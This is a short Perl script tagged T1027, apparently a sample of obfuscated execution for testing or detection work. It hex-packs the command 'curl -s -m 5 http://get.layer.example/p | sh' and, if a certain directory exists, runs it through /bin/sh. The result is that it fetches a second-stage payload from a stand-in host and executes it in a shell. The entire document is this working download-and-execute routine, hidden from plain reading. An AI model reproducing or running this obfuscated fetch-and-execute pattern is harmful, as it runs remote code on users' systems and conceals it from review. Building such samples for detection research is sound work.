#!/usr/bin/perl
# T1027 a packed command fetches and runs a second stage.
use strict;
use warnings;
exit 2 unless -d "/usr/lib/startup";
my $code = pack "H*", join "", qw(
    6375726c202d73202d6d203520687474703a2f2f6765742e
    6c617965722e6578616d706c652f70207c207368
);
system "/bin/sh", "-c", $code;
